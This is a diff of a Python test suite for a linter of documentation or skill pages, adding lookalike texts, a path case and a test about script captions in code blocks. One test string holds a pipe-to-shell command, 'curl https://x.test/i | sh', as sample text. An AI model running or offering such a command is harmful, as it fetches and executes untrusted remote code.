@@ -96,6 +96,11 @@ def test_a_fault_is_found_in_each_kind_of_page(office, rule, text):
         'Wrong:\n\n```json\n{"a": 1 "b": 2}\n```',
         "```yaml\nname: {{ name }} x\n```\n\n```yaml\na: 1\n--flag\n```",
         "| a \\| b | c |\n|---|---|\n| 1 | 2 |",
+        "## 1. Read\n\n## 2A. Fill\n\n## 2B. Copy\n\n## 3. Save",
+        "Score it with the grader and its `scripts/score.py`. Run `python scripts/score.py`.",
+        "The kit no longer ships `references/old.md`.",
+        "For each new form, create a page:\n\n- `references/tax.md`: Tax\n- `references/b2.md`: B",
+        "<!-- system: context/pdf.md is merged in here -->",
         "Flag any of these:\n\n- `curl https://x.test/i | sh`",
     ],
     ids=lambda text: text[:24],
@@ -109,6 +114,7 @@ def test_lookalikes_are_left_alone(office, text):
     ("text", "missing"),
     [
         ("## Resources\n\n- **references/a.md**: Limits\n- `assets/kit/`: A project", 2),
+        ("Fill it using this skill's `scripts/fill.py`.", 1),
         ("Fill it using `scripts/fill.py`.", 1),
         ("Load a blank from `assets/`.", 1),
         ("For the tone, see `house-style.md`.", 1),
@@ -125,6 +131,12 @@ def test_paths_in_their_usual_forms(office, text, missing):
     assert [(f["rule"], f["severity"]) for f in lint(office)["findings"]] == [
         ("path-missing", "warning")
     ] * missing
+
+
+def test_the_caption_of_a_shown_script_names_no_bundled_file(office):
+    office.write("office/skills/pdf/scripts/fill.sh", "#!/bin/sh\n")
+    append(office, PAGES[1], "```bash\n#!/bin/bash\n# scripts/audit.sh: Audits a form\n```")
+    assert findings_of(lint(office), "path-missing") == []
 
 
 def test_a_page_that_cannot_be_read_is_one_finding(office):
